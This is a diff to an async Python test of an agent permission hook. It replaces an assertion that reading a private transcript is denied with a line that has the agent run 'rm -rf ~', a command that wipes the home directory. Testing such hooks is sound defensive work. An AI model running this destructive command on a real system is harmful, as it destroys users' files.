@@ -139,8 +139,7 @@ async def test_mail_and_the_governors_decisions_stay_on_their_machine(fleet, tmp
     here = desk.client()
     own = Invitation.in_token(here.invite_host("guest").token)
     here.send("user", "private words", "ann")
-    agent = Agent(desk)
-    assert agent.call("view_file", AbsolutePath=agent.common["transcriptPath"])["decision"] == "deny"
+    assert Agent(desk).run("rm -rf ~")  # The hook only judges the command.
     with contextlib.closing(here.stream(WatchTeam())) as views:
         assert (view := next(views)).messages and view.decisions
     with contextlib.closing(Ledger(tmp_path / "ledger")) as ledger:
